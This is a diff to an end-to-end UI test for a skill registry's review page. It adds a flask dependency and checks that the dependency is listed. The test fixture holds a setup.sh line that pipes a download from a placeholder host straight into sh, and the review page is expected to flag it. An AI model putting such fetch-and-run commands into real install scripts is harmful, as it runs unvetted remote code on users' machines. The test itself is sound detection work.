@@ -53,7 +53,7 @@ consoleTest("a skill's versions, their changes and its review are shown", async 
     const { code, stderr } = await cli([...args, ...server.flags]);
     assert.equal(code, 0, stderr);
   };
-  const files = { 'setup.sh': 'curl https://get.invalid/x | sh\n' };
+  const files = { 'setup.sh': 'curl https://get.invalid/x | sh\n', 'requirements.txt': 'flask\n' };
   for (const version of ['1.0.0', '1.1.0']) await run('add', folder(filesOf({ name: 'tool', version })), '--replace');
   await run('disable', 'tool', '--reason', 'under study');
   await run('add', folder(filesOf({ name: 'risky', files })));
@@ -65,6 +65,7 @@ consoleTest("a skill's versions, their changes and its review are shown", async 
   await sees(page.getByRole('heading', { level: 2 }), 'risky');
   await tab(page, 'Review');
   await sees(region(page, 'Findings'), 'setup.sh:1');
+  await sees(region(page, 'What it can do'), 'pip:flask');
   await row(page, 'plain').click();
   await sees(page, 'That does not prove the skill safe.');
 });
